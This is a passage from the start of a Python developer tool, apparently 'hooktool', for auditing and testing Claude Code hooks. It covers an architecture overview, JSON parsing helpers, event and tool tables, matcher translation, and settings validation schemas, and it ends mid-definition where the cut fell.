#!/usr/bin/env python3
"""Show which Claude Code hooks run, in which agent, with what result, and prove that guards block.

Words used throughout:

    occasion   an event that may run hooks, with its subject: PreToolUse on Bash, say
    firing     one run of a hook by the client; the log has a record for each
    call       a tool call by the model. One command within a hook's shell text is a step
    effect     what the client does about an answer: pass, ask or block
    fault      why a hook did not do its job; a refusal is a block or an ask without one
    guard      a hook that the client asks before a tool call, and that tries to refuse some
    flaw       a mistake in a settings file, for which the client ignores a hook or the whole file
    finding    one thing that doctor found, in one place. A problem is all those with one cause
    source     a file that registers hooks
    entry      a row of the report: a hook, a rule, or a source that cannot be read
    checkout   one working folder of a git repository: the main one, or a worktree
    wrapped    with our prefix before its command, so that it is recorded; otherwise bare
    twin       another registration of a hook. The client merges twins of the same text, so a
               family of them is always edited together
    tag        a project's name in the log. A slug is the client's name for it, in transcripts
    version    a digest of a hook's command and scripts
    probe      an occasion that we put to hooks ourselves: declared in hooktool.json, learned from
               a real refusal, or made up as harmless bait. A case is one probe for one guard
    pin        the SHA-256 of a release. A project with rules holds a pinned copy of this file
    proved     of a guard whose present version has refused a call, real or probed

A function named `why_...` returns the reason as text, or None when there is none.

How what happened becomes a status:

    a hook ends      Result -> `judge` -> Verdict -> a record in the log
    the log          record -> Outcome -> Series (one hook, one kind of occasion) -> Activity
    the transcripts  record -> TranscriptRun -> RunSummary -> Series
    a probe          Probe -> a Job for each hook -> HookRun -> Trial -> ProbeResult -> Proofs
    doctor           Check -> Finding -> Problem (the findings that have one cause)
    all together     `assess` -> Health, with one of STATUSES

Each of these is added in one place (docs/architecture.md has examples):

- A command: in Commands, `do_NAME(args) -> int` under `@subcommand(PROJECTS, ...)`, which lists
  its options. Its docstring is the help: a summary, a blank line, an example. The hooks are in
  `Workspace(Selection(args).projects).hooks`.
- A check: in a "Checks on" section, `name(hook, workspace)` under `@check(Hook)`, or for a file
  `name(source, workspace)` under `@check(Source)`. It yields `error_finding(cause, fix)`,
  `warning_finding` or `note_finding`, and its name is their code. To set a hook's status too, pass
  `sets_status=True` and yield `broken_finding`, `dead_finding` or `suspect_finding`. A hook's
  text is `hook.form.command`, which is empty unless its type is "command". A file has
  `source.path`, `source.settings` and `source.hooks`.
- A column: `Column(key, value, title)` in COLUMNS, for JSON, the terminal and the page. `value`
  gets a `Health`, whose `entry` is a Hook, a Rule or an UnreadableFile; the last has no `form`.
- A kind of source: `SourceKind(name, homes, files)` in SOURCE_KINDS. `files` are patterns from a
  home's folder: MACHINE, USER, PROJECT (its .claude) or PLUGIN. A settings file also needs a
  `precedence`, from 1 for the user's to 4 for managed settings. In a tie, the later row wins.

There are eight parts. Each section has one job, and uses only the sections above it. The first two
parts run on every tool call, from their own bytecode, and import next to nothing.

Client: what Claude Code does, as tables and pure functions
    JSON                     as the client reads it
    Events                   events, tools and payloads
    Matchers                 `accepts`: which occasions a matcher fits
    Kinds of source          SOURCE_KINDS: where hooks are registered
    Versions                 what older clients lack
    Settings                 what makes the client ignore a handler or a file
    Faults                   why a hook did not do its job
    Answers                  what the client takes from a hook's output, and what it drops
    Judge                    `judge`: what the client makes of a result

Runtime: one firing
    System                   files and paths, without `os`
    Tags                     which project a folder belongs to
    Forms                    whether a command is wrapped; nothing else knows the prefix
    Shell words              a reader for shell text
    Shell commands           the programs and scripts that shell text runs
    Imports                  what a script in Python or JavaScript loads
    Hook files               all the text behind a command
    Visibility               whether a hook could notice the wrapper
    Process                  a child whose three streams pass through us
    Config                   hooktool.json, read strictly
    Log writer               one line per firing, within bounds
    Globs                    paths and names, matched as in .gitignore
    Targets                  every name of the file that a tool call names
    Rules                    the hook that applies rules
    Settings files           those that a session loads
    Twins                    copies of a hook that the client no longer merges
    Bytecode                 the runtime, compiled to load quickly
    Wrapper                  the launcher, and the observer that it starts
    Quick start              rules, for a teammate who has installed nothing

Files: reading and writing safely
    Messages                 words for people, on stderr
    Safe files               the lock, the atomic writer, the caches
    Outside programs         git and others, never of a project's choosing
    Frontmatter              a reader for the YAML that people write there
    Documents                settings and frontmatter, edited in place

Model: what there is
    Projects                 the places that hold hooks
    Hooks and rules          `HookId`, and the three types of entry
    Sources                  one file's hooks
    Plugins                  where a plugin keeps its hooks
    Inventory                every source together
    Dispatch                 `dispatch`: what runs on an occasion, and why not the rest
    Scripts                  what a hook's command line runs
    Programs                 those that a hook starts, and where it would find them
    Hook code                `code_of`: all the text behind a hook, and what is known of it
    Duplicates               two registrations of one thing
    Install state            what `install` remembers
    Installed copies         hooktool's own files: their versions, and whether they work

History: what has happened
    Log reader               records, from files that grow
    Tally                    the whole log, summed up and cached
    Firings                  which hook each firing belongs to
    Runs in transcripts      what one record of the client's says about hooks
    Transcripts              the client's records, summed up and cached
    Occasions                the occasions that hooks had
    Client's evidence        the runs that only the client has recorded
    Incidents                single blocks and faults, with their words
    Real calls               the calls that were made, and those that guards refused
    Proofs                   what trials have shown of each hook
    Workspace                `Workspace`: the inventory, the state and the history together

Diagnosis: what is wrong
    Machine                  git's index, running processes and syntax checks
    Findings                 `check`, and what the checks share
    Checks on files
    Checks on registrations
    Checks on paths
    Checks on scripts
    Checks on input
    Doctor                   `examine`: every check on everything
    Health                   `assess`: whether a hook is doing its job
    Problems                 findings with one cause, and what to do about them
    Who is guarded           the guards of each agent, and what they miss
    Payloads                 what the client sends, for a made-up occasion
    Running hooks            side by side, as the client runs them
    Trials                   declared probes, put through real hooks
    Learned cases            real calls, put through the guards again
    Literals                 what a guard's text may be looking for
    Bait                     made-up calls that can do no harm
    Search                   a call that a guard refuses
    Watching                 what is checked at the start of a session

Changes: what is written
    Plans                    `Plan` decides, and `apply` writes
    Our own files            the copy, the bytecode, the launcher
    Templates                a shared set of hooks
    Commits                  our changes in git, and nobody else's
    Our own hooks            the rules hook and the watch hook
    Wrapping                 installing and uninstalling
    Checking repairs         whether a repair is safe and whole
    Repairs                  the plan for `doctor --fix`
    Saving probes            the cases that held, for hooktool.json
    Verifying                every copy against the pin

Commands: arguments and output only
    Terminal                 tables, colour and diffs
    Problem entries          one cause with its places, its fix and the next command
    Arguments                `subcommand`, and the options that commands share
    Install commands         `install` and `uninstall`
    Columns                  COLUMNS: what the report says of each hook
    Report data              the report as JSON
    Remarks                  what else the report says, under headings
    Page                     the report as HTML
    Report command           `report`
    Why command              `why`
    Try command              `try`
    Log command              `log`
    Doctor command           `doctor`
    Probe command            `probe`
    Small commands           `verify`, `tag`, `run` and `check`
    Watch command            `watch`
    Main
"""

from __future__ import annotations

import marshal
import posix
import sys
import time

TYPE_CHECKING = False
if TYPE_CHECKING:
    import signal as _signal
    from collections.abc import Callable, Iterable, Iterator, Mapping, Sequence
    from typing import IO, Any, NoReturn, TypeVar

    Json = dict[str, Any]
    Keys = tuple[Any, ...]  # the way to a value in a document: ("hooks", "Stop", 0)
    Reader = Callable[["Path"], "Document"]
    Replanner = Callable[[Callable[["Path"], "bytes | None"]], "Plan"]
    Item = TypeVar("Item")
    RunTimes = tuple[float, float, "float | None"]  # earliest start, end, milliseconds if known
    PendingCall = tuple[str, float, str]  # tool, time of the call, and the skill if it invokes one
else:
    import _signal

__version__ = "0.2.2"

if sys.version_info < (3, 9):  # noqa: UP036
    found = f"{sys.executable} is {sys.version.split()[0]}"
    sys.exit(f"hooktool: Python 3.9 or later is needed, and {found}")


# ======== Client ========
# Measured with Claude Code 2.1.358. tests/client/ holds these tables to the real client.

# --- JSON ---
# `import json` alone costs most of a Python start, so the C scanner beneath it is called directly.

MAX_DEPTH = 100
TOO_DEEP = f"nested more than {MAX_DEPTH} levels deep"


class TooDeep(ValueError):
    """The JSON is nested past our own limit. The client may still read it."""


class JsonDialect:
    """The C scanner's settings: JSON as JavaScript reads it."""

    strict = True
    parse_float = float
    parse_int = int

    def __getattr__(self, hook: str) -> None:
        """Answer None for each optional hook that this Python's scanner asks for."""

    @staticmethod
    def parse_constant(name: str) -> NoReturn:
        raise LookupError(name)


SCANNERS: dict[type, Callable[[str, int], tuple[Any, int]]] = {}


def scan_json(text: str, start: int, dialect: type[JsonDialect] = JsonDialect) -> tuple[Any, int]:
    """Return the JSON value at `start`, and the index of its end."""
    if dialect not in SCANNERS:
        from _json import make_scanner

        SCANNERS[dialect] = make_scanner(dialect())  # type: ignore[arg-type]
    try:
        return SCANNERS[dialect](text, start)
    except RecursionError:
        raise TooDeep(TOO_DEEP) from None
    except LookupError as error:
        word = error.args[0]
        raise json_error(f"{word} is not a value", text, text.find(word, start)) from None
    except (StopIteration, SystemError):  # the scanner leaves it to `json` to word its errors
        import json

        return json.JSONDecoder().raw_decode(text, start)


def json_error(message: str, text: str, at: int) -> ValueError:
    import json

    return json.JSONDecodeError(message, text, at)


def skip_over(text: str, at: int, characters: str = " \t\r\n") -> int:
    """Return the first index from `at` on that holds none of the characters."""
    while at < len(text) and text[at] in characters:
        ahead = text[at : at + 64]  # a slice at a time, as `lstrip` is quicker than a loop
        at += len(ahead) - len(ahead.lstrip(characters))
    return at


def json_start(text: str) -> int:
    """Return the index of the first character past any BOM and white space."""
    after_bom = 1 if text.startswith("\ufeff") else 0
    return skip_over(text, after_bom)


def parse_json(text: str, dialect: type[JsonDialect] = JsonDialect) -> Any:
    value, end = scan_json(text, json_start(text), dialect)
    rest = skip_over(text, end)
    if rest < len(text):
        raise json_error("Extra data", text, rest)
    return value


def json_or_none(text: str) -> Any:
    try:
        return parse_json(text)
    except ValueError:
        return None


class Member:
    """One member of an object or array, and where it lies in the text."""

    def __init__(self, key: Any, value: Any, start: int, value_start: int, end: int) -> None:
        self.key = key
        self.value = value
        self.start = start
        self.value_start = value_start
        self.end = end


def members(text: str, start: int) -> Iterator[Member]:
    """Yield the members of the object or array at `start`, parsing each only when it is due."""
    at = skip_over(text, start + 1)
    index = 0
    while text[at : at + 1] not in ("]", "}"):
        key, value_start = index, at
        if text[start] == "{":
            key, key_end = scan_json(text, at)
            value_start = skip_over(text, key_end, " \t\r\n:")
        value, end = scan_json(text, value_start)
        yield Member(key, value, at, value_start, end)
        at = skip_over(text, end, " \t\r\n,")
        index += 1


def dump_json(value: Any) -> str:
    """Return compact ASCII JSON, so that no name can break a line."""
    from _json import encode_basestring_ascii as quote

    if isinstance(value, str):
        return quote(value)
    if isinstance(value, dict):
        pairs = [f"{quote(key)}:{dump_json(item)}" for key, item in value.items()]
        return "{" + ",".join(pairs) + "}"
    if isinstance(value, (list, tuple)):
        return "[" + ",".join(map(dump_json, value)) + "]"
    if value is None:
        return "null"
    return repr(value).lower()  # a number, true or false


def encoding_of(data: bytes) -> str:
    """The client reads UTF-8, and UTF-16 as Windows saves it."""
    if data.startswith(b"\xff\xfe"):
        return "utf-16-le"
    return "utf-8"


def decode(data: bytes) -> str:
    """Decode a file. A BOM stays in the text, so that it is written back."""
    return data.decode(encoding_of(data), "surrogateescape")


def dig(value: Any, *keys: str) -> Any:
    """Return value[key][key]..., or None where the data has another shape."""
    for key in keys:
        if not isinstance(value, dict):
            return None
        value = value.get(key)
    return value


def as_list(value: Any) -> list[Any]:
    return value if isinstance(value, list) else []


def as_dict(value: Any) -> Json:
    return value if isinstance(value, dict) else {}


def is_of_kind(value: Any, kind: Any) -> bool:
    """Whether a value is of a kind. A kind is written in one of these ways:

    str               any value of that type
    ("on", bool)      one of these values, or a value of one of these types
    [str]             a list whose items are all of that kind
    {"model": str}    an object whose named fields, if it has them, are of those kinds
    {"*": str}        an object whose fields are all of that kind
    """
    if isinstance(kind, dict):
        if not isinstance(value, dict):
            return False
        if "*" in kind:
            return is_of_kind(list(value.values()), [kind["*"]])
        return all(is_of_kind(value[key], kind[key]) for key in kind if key in value)
    if isinstance(kind, list):
        return isinstance(value, list) and all(is_of_kind(item, kind[0]) for item in value)
    if isinstance(kind, tuple):
        return value in kind or type(value) in kind
    return isinstance(value, kind)


# --- Events ---
# The events on which the client runs hooks, the tools that it has, and what a hook gets on stdin.

SUBJECT_FIELDS = {  # every event, with the payload field that its matchers test
    "PreToolUse": "tool_name",
    "PermissionRequest": "tool_name",
    "PermissionDenied": "tool_name",
    "PostToolUse": "tool_name",
    "PostToolUseFailure": "tool_name",
    "PostToolBatch": "",
    "PreSkillShellCommand": "tool_name",
    "UserPromptSubmit": "",
    "UserPromptExpansion": "command_name",
    "Stop": "",
    "SubagentStop": "agent_type",
    "SubagentStart": "agent_type",
    "SessionStart": "source",
    "SessionEnd": "reason",
    "Setup": "trigger",
    "InstructionsLoaded": "load_reason",
    "CwdChanged": "",
    "MessageDisplay": "",
    "PreCompact": "trigger",
    "PostCompact": "trigger",
    "TaskCreated": "",
    "TaskCompleted": "",
    "TeammateIdle": "",
    "WorktreeCreate": "",
    "WorktreeRemove": "",
    "ConfigChange": "source",
    "PreModelSwitch": "to_model",
    "PostModelSwitch": "to_model",
    "Elicitation": "mcp_server_name",
    "ElicitationResult": "mcp_server_name",
    "FileChanged": "file_path",
    "Notification": "notification_type",
    "StopFailure": "error",
    "DirectoryAdded": "source",
    "Interrupt": "",
}
EVENTS = SUBJECT_FIELDS.keys()
BLOCKING_EVENTS = """PreToolUse PostToolBatch PreSkillShellCommand UserPromptSubmit
    UserPromptExpansion Stop SubagentStop PreCompact TaskCreated TaskCompleted TeammateIdle
    WorktreeCreate WorktreeRemove ConfigChange PreModelSwitch Elicitation
    ElicitationResult""".split()  # where exit 2 blocks
GUARD_EVENTS = ("PreToolUse", "PermissionRequest")
STOP_EVENTS = ("Stop", "SubagentStop")
NEVER_FAIL_CLOSED = (*STOP_EVENTS, "TaskCompleted", "TeammateIdle")
FEEDBACK_EVENTS = ("PostToolUse", "PostToolUseFailure")  # where exit 2 is how to tell the model

TOOLS = """Agent Artifact AskUserQuestion Bash CronCreate CronDelete CronList Edit EndConversation
    EnterPlanMode EnterWorktree ExitPlanMode ExitWorktree Glob Grep ListAgents ListMcpResourcesTool
    LSP Monitor NotebookEdit PowerShell PushNotification Read ReadMcpResourceTool RemoteTrigger
    ReportFindings ScheduleWakeup SendMessage SendUserFile ShareOnboardingGuide Skill Task
    TaskCreate TaskGet TaskList TaskOutput TaskStop TaskUpdate TodoWrite ToolSearch
    WaitForMcpServers WebFetch WebSearch Workflow Write Brief KillBash KillShell ListPeers
    SendUserMessage""".split()
EDITING_TOOLS = "Edit|Write|NotebookEdit|MultiEdit"
BUILT_IN_AGENTS = (
    "main general-purpose Explore Plan claude claude-code-guide statusline-setup".split()
)
COMMON_PAYLOAD = """session_id transcript_path cwd prompt_id permission_mode agent_id agent_type
    effort model context_window hook_event_name"""
CALL_PAYLOAD = "tool_name tool_input tool_use_id mcp_server"
STOP_PAYLOAD = "stop_hook_active last_assistant_message background_tasks session_crons"
OWN_PAYLOADS = {  # the further fields of the events that most hooks are for
    "PreToolUse": CALL_PAYLOAD,
    "PermissionRequest": "tool_name tool_input mcp_server permission_suggestions",
    "PermissionDenied": f"{CALL_PAYLOAD} reason",
    "PostToolUse": f"{CALL_PAYLOAD} tool_response duration_ms",
    "PostToolUseFailure": f"{CALL_PAYLOAD} error is_interrupt duration_ms",
    "UserPromptSubmit": "prompt source session_title attachments",
    "UserPromptExpansion": "prompt command_name command_args command_source expansion_type",
    "Stop": STOP_PAYLOAD,
    "SubagentStop": f"{STOP_PAYLOAD} agent_transcript_path",
    "SubagentStart": "",
    "SessionStart": "source session_title context_tokens",
    "SessionEnd": "reason",
    "PreCompact": "trigger custom_instructions",
    "PostCompact": "trigger compact_summary",
    "Notification": "message title notification_type",
}
KNOWN_SUBJECTS = {  # by event, or else by subject field
    "tool_name": TOOLS,
    "SessionStart": ["startup", "resume", "clear", "compact", "fork"],
    "PreCompact": ["manual", "auto"],
    "PostCompact": ["manual", "auto"],
}

DEFAULT_TIMEOUT = 600
SHORT_TIMEOUTS = {
    "UserPromptSubmit": 30,
    "MessageDisplay": 10,
    "SessionEnd": 1.5,
    "PreModelSwitch": 30,
}

PATH_FIELDS = ("file_path", "notebook_path", "path")
PAYLOAD_HEAD = 1 << 16


def subject_field(event: object) -> str:
    return SUBJECT_FIELDS.get(str(event), "")


def is_tool_event(event: object) -> bool:
    return subject_field(event) == "tool_name"


def is_editing_tool(tool: str) -> bool:
    return tool in EDITING_TOOLS.split("|")


def default_timeout(event: str) -> float:
    return SHORT_TIMEOUTS.get(event, DEFAULT_TIMEOUT)


def payload_fields(data: bytes) -> Json:
    """Parse a payload's top-level fields, as far as they can be read.

    Only the start of a large payload is read, since all that we record comes first.
    """
    text = data.decode(errors="replace")
    start = json_start(text)
    fields: Json = {}
    if not text.startswith("{", start):
        return fields
    try:
        for member in members(text, start):
            fields[member.key] = member.value
            if len(data) >= PAYLOAD_HEAD and names_its_occasion(fields):
                break
    except (ValueError, TypeError):
        pass
    return fields


def names_its_occasion(fields: Json) -> bool:
    """Whether the fields read so far give the event and its subject."""
    if "hook_event_name" not in fields:
        return False
    field = subject_field(fields["hook_event_name"])
    return not field or field in fields


def fields_up_to_path(start: bytes) -> Json | None:
    """Parse the start of a payload, as far as `tool_input.file_path`.

    Return None unless the fields come in the order in which the client writes them.
    """
    text = start.decode(errors="replace")
    front, found, rest = text.partition(',"tool_input":{"file_path":')
    if not found or not front.startswith('{"session_id":'):
        return None
    fields = parse_json(front + "}")
    if list(fields)[-2:] != ["hook_event_name", "tool_name"]:
        return None
    path, _ = scan_json(rest, 0)
    if not path:
        return None
    return {**fields, "tool_input": {"file_path": path}}


def last_call_id(payload: bytes) -> str | None:
    """Find the `tool_use_id` near a payload's end, without parsing the long input before it."""
    _, found, rest = payload[-1000:].rpartition(b',"tool_use_id":"')
    return rest.partition(b'"')[0].decode(errors="replace") if found else None


# --- Matchers ---
# A matcher is a catch-all, a list of names, or a JavaScript regex.

NAME_CHARACTERS = "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789_"
CATCH_ALLS = ("", "*", ".*")
TOOL_ALIASES = {  # the name in a payload, and the others that matchers may use
    "Agent": ("Task",),
    "ListAgents": ("ListPeers",),
    "TaskStop": ("KillShell", "KillBash"),
    "SendUserMessage": ("Brief",),
}
JS_TOKENS = (  # the parts of a JavaScript regex that Python reads otherwise
    r"\\k<\w+>"  # a reference to a named group
    r"|\\."  # any other escape
    r"|\[(?:\\.|[^\]\\])*\]"  # a set of characters
    r"|\(\?<[=!][\w|]+\)"  # a lookbehind for plain words, such as (?<!Web|Todo)
    r"|\(\?<(?![=!])"  # the start of a named group
    r"|\(\?(?![:=!<]|[ims-]+:)"  # the start of a group that JavaScript lacks, such as (?i)
    r"|[*+?}]\+"  # a possessive quantifier, which JavaScript lacks too
    r"|\{,"  # the start of {,3}, which is plain text to JavaScript
)


def exact_names(matcher: str) -> list[str] | None:
    """Return the names in a list such as `Edit|Write`; None for a catch-all or a regex."""
    has_other_characters = matcher.strip(NAME_CHARACTERS + "- ,|")
    if not matcher or has_other_characters:
        return None
    names = matcher.replace(",", "|").split("|")
    return [name.strip() for name in names if name.strip()]


def python_token(found: re.Match[str]) -> str:
    """Translate one of JS_TOKENS into Python's regex syntax."""
    import re

    token = found[0]
    respellings = {
        "[]": "(?!)",  # fits nothing
        "[^]": r"[\s\S]",  # fits any character
        "(?<": "(?P<",
        "{,": r"\{,",
    }
    if token in respellings:
        return respellings[token]
    if token.startswith("\\k<"):
        name = token[3:-1]
        return f"(?P={name})"
    if token.startswith("\\"):
        escaped = token[1]
        is_unknown = escaped.isalpha() and escaped not in "bBdDsSwWfnrtvxu"
        return escaped if is_unknown else token  # JavaScript reads \Z as the letter
    if token.startswith("["):
        # A dash beside a class, as in [\w-.], is only a dash to JavaScript.
        return re.sub(r"(\\[dswDSW])-|-(?=\\[dswDSW])", r"\1\\-", token)
    if token.startswith(("(?<=", "(?<!")):
        # Python wants one width to a lookbehind, so (?<!a|bc) becomes (?<!a)(?<!bc).
        opening, words = token[:4], token[4:-1]
        joint = "|" if opening == "(?<=" else ""
        branches = [f"{opening}{word})" for word in words.split("|")]
        return f"(?:{joint.join(branches)})"
    return "(?invalid"  # JavaScript rejects the rest, so Python must too


def js_regex(pattern: str) -> re.Pattern[str] | None:
    """Compile a JavaScript regex. Return None if JavaScript would reject it."""
    import re
    import warnings

    with warnings.catch_warnings():
        warnings.simplefilter("ignore")
        try:
            return re.compile(re.sub(JS_TOKENS, python_token, pattern), re.ASCII)
        except (re.error, RecursionError, OverflowError, ValueError):
            return None


def simple_regex(pattern: str) -> list[str] | None:
    """Turn a simple regex into globs, since `re` is slow to import. None if it is not simple.

    `^(Edit|Write)$` gives ["Edit", "Write"], and `mcp__.*__read` gives ["*mcp__*__read*"].
    """
    if pattern.startswith("^(") and pattern.endswith(")$"):
        pattern = "^" + pattern[2:-2].replace("|", "$|^") + "$"
    globs = []
    for branch in pattern.split("|"):
        body = branch.removeprefix("^").removesuffix("$")
        if body.replace(".*", "").strip(NAME_CHARACTERS + "-"):
            return None
        glob = body.replace(".*", "*")
        if not branch.startswith("^"):
            glob = "*" + glob
        if not branch.endswith("$"):
            glob += "*"
        globs.append(glob)
    return globs


def fits_wildcards(
    pattern: Sequence[Any],
    items: Sequence[Any],
    star: Any = "*",
    same: Callable[[Any, Any], bool] = str.__eq__,
) -> bool:
    """Whether `items` fit `pattern`, in which `star` stands for any number of items.

    The items are the characters of a name, or the names in a path. It backtracks to the last star
    only, so no pattern can make it slow.
    """
    pattern_at = item_at = 0
    last_star = -1
    star_end = 0  # the first item that the last star has not taken
    while item_at < len(items):
        if pattern_at < len(pattern) and pattern[pattern_at] == star:
            last_star = pattern_at
            star_end = item_at
            pattern_at += 1
        elif pattern_at < len(pattern) and same(pattern[pattern_at], items[item_at]):
            pattern_at += 1
            item_at += 1
        elif last_star >= 0:  # let that star take one more item, and try again from there
            star_end += 1
            item_at = star_end
            pattern_at = last_star + 1
        else:
            return False
    return all(part == star for part in pattern[pattern_at:])


def matches(matcher: str, subject: str) -> bool:
    """Whether a matcher fits this tool, agent or source, under its name or its alias."""
    for alias in TOOL_ALIASES.get(subject, ()):
        if matches(matcher, alias):
            return True
    if matcher in CATCH_ALLS:
        return True
    if (names := exact_names(matcher)) is not None:
        return subject in names
    if (globs := simple_regex(matcher)) is not None:
        return any(fits_wildcards(glob, subject) for glob in globs)
    regex = js_regex(matcher)
    return bool(regex and regex.search(subject))


def accepts(event: str, matcher: str, subject: str | None) -> bool:
    """Whether the client runs a hook with this matcher. An unknown subject fits a catch-all."""
    if not subject_field(event):
        return True
    if subject is None:
        return matcher in CATCH_ALLS
    return matches(matcher, subject)


# --- Kinds of source ---

# The homes of hooks: the managed folder, the user's ~/.claude, a project's .claude, a plugin.
MACHINE, USER, PROJECT, PLUGIN = "machine", "user", "project", "plugin"
# When a loaded hook is active.
ALWAYS, IN_ITS_AGENT, ONCE_INVOKED = "always", "in its agent", "once invoked"


class SourceKind:
    """A kind of file that registers hooks: JSON or, if its name ends in .md, frontmatter."""

    def __init__(
        self,
        name: str,
        homes: tuple[str, ...],
        files: tuple[str, ...],  # patterns, from the home's folder
        *,
        scope: str = "",  # what the log and the report call it, if not by its name
        precedence: int = 0,  # give it for a settings file: of two settings, the higher one wins
        editable: bool = True,
        merges: bool = True,  # the client runs its hook and a copy in the settings as one
        active: str = ALWAYS,
        repository_wide: bool = False,  # the one at a repository's root loads everywhere in it
        private: bool = False,  # never committed
        has_root: bool = False,  # its hooks get its folder as CLAUDE_PLUGIN_ROOT
    ) -> None:
        self.name = name
        self.homes = homes
        self.files = files
        self.scope = scope or name
        self.precedence = precedence
        self.is_settings = precedence > 0
        self.editable = editable
        self.merges = merges
        self.active = active
        self.repository_wide = repository_wide
        self.private = private
        self.has_root = has_root
        self.is_frontmatter = files[0].endswith(".md")
        # A running hook cannot tell which slash command's file has registered it.
        self.is_anonymous = self.is_frontmatter and active != IN_ITS_AGENT and not has_root

    def names_a_users_file(self) -> bool:
        """Whether the user's folder has files of the same names, as it has a settings.json.

        In a project whose .claude is the user's folder, such a file counts as the user's.
        """
        return any(USER in kind.homes and kind.files == self.files for kind in SOURCE_KINDS)


ANY_OWNER = (USER, PROJECT, PLUGIN)
SOURCE_KINDS = (  # in the order of loading: of merged copies, the last gives the fields
    SourceKind(
        "managed",
        (MACHINE,),
        ("managed-settings.json", "managed-settings.d/*.json"),
        precedence=4,
        editable=False,
    ),
    SourceKind("user", (USER,), ("settings.json",), precedence=1),
    SourceKind("project", (PROJECT,), ("settings.json",), precedence=2),
    SourceKind(
        "local",
        (PROJECT,),
        ("settings.local.json",),
        precedence=3,
        repository_wide=True,
        private=True,
    ),
    SourceKind("plugin", (PLUGIN,), ("hooks/hooks.json",), editable=False, merges=False),
    SourceKind("agent", ANY_OWNER, ("agents/**/*.md",), active=IN_ITS_AGENT),
    SourceKind(
        "command",
        ANY_OWNER,
        ("commands/**/*.md",),
        scope="skill",
        merges=False,
        active=ONCE_INVOKED,
    ),
    SourceKind(
        "skill", ANY_OWNER, ("skills/*/SKILL.md",), merges=False, active=ONCE_INVOKED, has_root=True
    ),
)


# --- Versions ---

OLDEST_CLIENT = (2, 1, 128)  # the oldest that hooktool supports
ADDED_IN = {  # older clients lack these
    "agent_type": (2, 1, 69),
    "args": (2, 1, 139),
    "onFailure": (2, 1, 295),
}


def client_version(text: str) -> tuple[int, ...]:
    """Parse `2.1.358`, or AI_AGENT's `claude-code_2-1-358_harness`. Empty if it is neither."""
    numbers = text.removeprefix("claude-code_").partition("_")[0].replace("-", ".").split(".")
    if len(numbers) != 3 or not all(map(str.isdecimal, numbers)):
        return ()
    return tuple(map(int, numbers))


def lacks(version: tuple[int, ...], feature: str) -> bool:
    """Whether a client is too old for a feature. An unknown version is taken to have them all."""
    return bool(version) and version < ADDED_IN[feature]


def as_read_by(version: tuple[int, ...], handler: Json) -> Json:
    """Return a handler without the fields that this version of the client ignores."""
    if lacks(version, "onFailure"):
        return {**handler, "onFailure": "continue"}
    return handler


# --- Settings ---
# The client ignores a handler, or a whole file, over one bad value. Each such cause is a `Flaw`.

MAX_SETTINGS = 2 << 20  # the client ignores a larger file

NUMBER = (int, float)
HANDLER_NEEDS = {  # each type of handler, with the text that it must have
    "command": "command",
    "http": "url",
    "mcp_tool": "tool",
    "prompt": "prompt",
    "agent": "prompt",
}
HANDLER_FIELDS: Json = {  # the optional fields of a command handler, with their types
    "args": [str],
    "shell": ("bash", "powershell"),
    "onFailure": ("block", "continue"),
    "if": str,
    "async": bool,
    "asyncRewake": bool,
    "once": bool,
    "statusMessage": str,
}
COMMON_FIELDS: Json = {"if": str, "once": bool, "statusMessage": str}
FIELDS_BY_TYPE: Json = {
    "command": HANDLER_FIELDS,
    "http": {**COMMON_FIELDS, "headers": {"*": str}, "allowedEnvVars": [str]},
    "mcp_tool": {**COMMON_FIELDS, "input": dict},
    "prompt": {**COMMON_FIELDS, "model": str, "continueOnBlock": bool},
    "agent": {**COMMON_FIELDS, "model": str},
}
SWITCH_SETTINGS = """allowManagedHooksOnly alwaysThinkingEnabled autoCompactEnabled
    autoMemoryEnabled disableAllHooks enableAllProjectMcpServers fastMode includeCoAuthoredBy
    includeGitInstructions prefersReducedMotion promptSuggestionEnabled respectGitignore
    sandbox.allowUnsandboxedCommands sandbox.autoAllowBashIfSandboxed sandbox.enabled
    showThinkingSummaries showTurnDuration skipDangerousModePermissionPrompt skipWebFetchPreflight
    spinnerTipsEnabled syntaxHighlightingDisabled terminalProgressBarEnabled verbose
    voiceEnabled voice.enabled sandbox.network.allowLocalBinding""".split()
TEXT_SETTINGS = """$schema agent apiKeyHelper attribution.commit attribution.pr autoMemoryDirectory
    awsAuthRefresh awsCredentialExport fileSuggestion.command language minimumVersion model
    otelHeadersHelper outputStyle plansDirectory statusLine.command""".split()
LIST_SETTINGS = """availableModels claudeMdExcludes companyAnnouncements fallbackModel
    permissions.additionalDirectories sandbox.excludedCommands sandbox.network.allowedDomains
    spinnerVerbs.verbs worktree.symlinkDirectories worktree.sparsePaths allowedHttpHookUrls
    httpHookAllowedEnvVars autoMode.allow sandbox.network.allowUnixSockets
    sandbox.filesystem.allowWrite sandbox.filesystem.denyRead
    sandbox.filesystem.denyWrite""".split()
OBJECT_SETTINGS = """autoMode env fileSuggestion permissions pluginConfigs sandbox spinnerVerbs
    statusLine voice worktree sandbox.network sandbox.filesystem""".split()
PERMISSION_MODES = ("default", "acceptEdits", "plan", "auto", "dontAsk", "bypassPermissions")
SETTING_TYPES: Json = {  # another type or value makes the client ignore the whole file
    **dict.fromkeys(SWITCH_SETTINGS, bool),
    **dict.fromkeys(TEXT_SETTINGS, str),
    **{name: [str] for name in LIST_SETTINGS},
    **dict.fromkeys(OBJECT_SETTINGS, dict),
    **dict.fromkeys(("permissions.allow", "permissions.deny", "permissions.ask"), list),
    "attribution": (dict, bool),
    "autoUpdatesChannel": ("latest", "stable", "rc"),
    "cleanupPeriodDays": NUMBER,
    "defaultShell": ("bash", "powershell"),
    "enabledPlugins": {"*": (bool, list)},
    "enabledMcpjsonServers": (list, str),
    "disabledMcpjsonServers": (list, str),
    "skillOverrides": {"*": ("on", "name-only", "user-invocable-only", "off")},
    "tui": ("default", "fullscreen"),
    "worktree.baseRef": ("fresh", "head"),
    "feedbackSurveyRate": NUMBER,
    "fileSuggestion.type": ("command",),
    "permissions.defaultMode": (*PERMISSION_MODES, "manual"),
    "permissions.disableBypassPermissionsMode": ("disable",),
    "spinnerVerbs.mode": ("append", "replace"),
    "statusLine.padding": NUMBER,
    "statusLine.type": ("command",),
}
SETTING_LIMITS: dict[str, Callable[[float], bool]] = {
    "cleanupPeriodDays": lambda days: days >= 1 and days % 1 == 0,
    "feedbackSurveyRate": lambda rate: 0 <= rate <= 1,
}
SETTING_NEEDS = {
    "fileSuggestion": ("type", "command"),
    "spinnerVerbs": ("mode", "verbs"),
    "statusLine": ("type", "command"),
}


class Registration:
